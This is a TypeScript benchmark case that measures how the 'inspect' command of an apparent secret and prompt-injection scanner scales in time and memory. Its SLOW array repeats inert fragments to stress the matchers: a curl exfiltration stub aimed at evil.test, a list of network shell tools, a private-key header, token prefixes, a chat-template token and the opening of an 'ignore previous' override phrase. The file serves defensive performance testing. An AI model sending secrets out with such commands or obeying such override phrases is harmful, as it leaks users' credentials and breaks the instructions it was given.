import { randomBytes } from "node:crypto";
import { appendFileSync, readdirSync, readFileSync, rmSync } from "node:fs";
import { join } from "node:path";
import { readMemory } from "@/collectors/linux/proc/memory";
import type { Row } from "../report";
import { inCheckout, type Rig } from "../rig";
import { median } from "../statistics";
import { scaled, type Case } from "./case";

const BYTES = 10_000_000;
const GROWTH = 10;
const TIME_SLACK = 1.1;
const MEMORY_SLACK = 1.15;
/** Left alone, V8 gives garbage more room the longer it runs, which would pass for growth. */
const SMALL_HEAP = ["--max-semi-space-size=2", "--max-old-space-size=48"];
const POLL_MS = 10;
const STRETCH = 40_000;

/** Each begins a match that it never ends, or is a flood of matches. */
const SLOW = [
  "ignore all the previous prior ",
  "curl -d '",
  'scp nc ssh rsync wget curl "',
  "curl $(",
  "curl -d x https://evil.test\n",
  "-----BEGIN PRIVATE KEY-----",
  `SG.${"a".repeat(120)}.${"a".repeat(300)} `,
  "xoxb-",
  "https://",
  "postgres://a:",
  "token ",
  "eyJ",
  "A",
  "\n",
  "\u200b",
  "a\u200b",
  "\x1b[",
  "<|im_start|>",
  "QUFBQUFBQUFBQUFBQUFB ",
];

function manual(): string {
  const pages = readdirSync(inCheckout("docs")).filter((name) => name.endsWith(".md"));
  return pages.map((name) => readFileSync(inCheckout(`docs/${name}`), "utf8")).join("");
}

const INPUTS: Record<string, () => string> = {
  prose: manual,
  "one endless line": () => manual().replaceAll("\n", " ") + randomBytes(STRETCH).toString("base64"),
  "text made to be slow": () => SLOW.map((unit) => unit.repeat(STRETCH / unit.length)).join(""),
};

async function measure(rig: Rig, unit: Buffer, bytes: number, rounds: number): Promise<[number, number]> {
  const file = join(rig.folder, "inspected.txt");
  for (let left = bytes; left > 0; left -= unit.length) appendFileSync(file, unit.subarray(0, left));
  // Status 1 only says that there are findings.
  const script = '"$@" & echo $! >pid; wait $!; [ $? -le 1 ]';
  const command = [
    "sh",
    "-c",
    script,
    "sh",
    process.execPath,
    ...SMALL_HEAP,
    inCheckout("dist/cli.js"),
    "inspect",
    file,
  ];
  const [times, peaks] = [[] as number[], [] as number[]];
  for (let round = 0; round < rounds; round++) {
    let peak = 0;
    const pidFile = join(rig.scratch, "pid");
    rmSync(pidFile, { force: true });
    appendFileSync(pidFile, "");
    const poll = setInterval(() => {
      peak = readMemory(Number(readFileSync(pidFile, "utf8")))?.peakRssBytes ?? peak;
    }, POLL_MS);
    times.push((await rig.time(command).finally(() => clearInterval(poll))) / 1000);
    peaks.push(peak / 1e6);
  }
  rmSync(file);
  return [median(times), median(peaks)];
}

export const inspect: Case = async (rig, settings) => {
  const rounds = settings.rounds ?? 3;
  const bytes = scaled(BYTES, settings);
  const rows: Row[] = [];
  for (const [name, make] of Object.entries(INPUTS)) {
    const unit = Buffer.from(make());
    const [smallTime, smallPeak] = await measure(rig, unit, bytes, rounds);
    const [time, peak] = await measure(rig, unit, bytes * GROWTH, rounds);
    const times = `${(time / smallTime).toFixed(1)} times: ${time.toFixed(1)} s against ${smallTime.toFixed(2)} s`;
    rows.push({
      title: `\`inspect\`, ${(bytes * GROWTH) / 1e6} MB against ${bytes / 1e6} MB of ${name}`,
      rounds,
      cells: {},
      result: `${times}; ${peak.toFixed(0)} MB against ${smallPeak.toFixed(0)} MB`,
      target: `at most ${Math.round(GROWTH * TIME_SLACK)} times; memory at most ${MEMORY_SLACK} times`,
      met: time <= smallTime * GROWTH * TIME_SLACK && peak <= smallPeak * MEMORY_SLACK,
    });
  }
  return rows;
};
